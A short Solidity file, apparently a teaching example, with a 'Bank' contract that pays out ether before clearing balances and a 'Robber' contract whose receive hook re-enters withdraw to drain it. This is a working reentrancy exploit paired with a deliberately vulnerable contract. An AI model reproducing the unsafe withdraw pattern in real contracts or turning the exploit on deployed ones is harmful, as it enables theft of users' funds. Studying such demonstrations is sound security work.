// SPDX-License-Identifier: MIT
pragma solidity ^0.8.20;

/// Gives a token for each wei. It pays before it writes, so it can be robbed.
contract Bank {
    event Transfer(address indexed from, address indexed to, uint256 amount);

    mapping(address => uint256) public balanceOf;

    function deposit() external payable {
        balanceOf[msg.sender] += msg.value;
        emit Transfer(address(0), msg.sender, msg.value);
    }

    function transfer(address to, uint256 amount) external {
        emit Transfer(msg.sender, to, amount);
        balanceOf[msg.sender] -= amount;
        balanceOf[to] += amount;
    }

    function withdraw() external {
        (bool success,) = msg.sender.call{value: balanceOf[msg.sender]}("");
        require(success, "the payment failed");
        balanceOf[msg.sender] = 0;
    }
}

contract Robber {
    function rob(Bank bank) external payable {
        bank.deposit{value: msg.value}();
        bank.withdraw();
    }

    receive() external payable {
        if (msg.sender.balance >= msg.value) Bank(msg.sender).withdraw();
    }
}
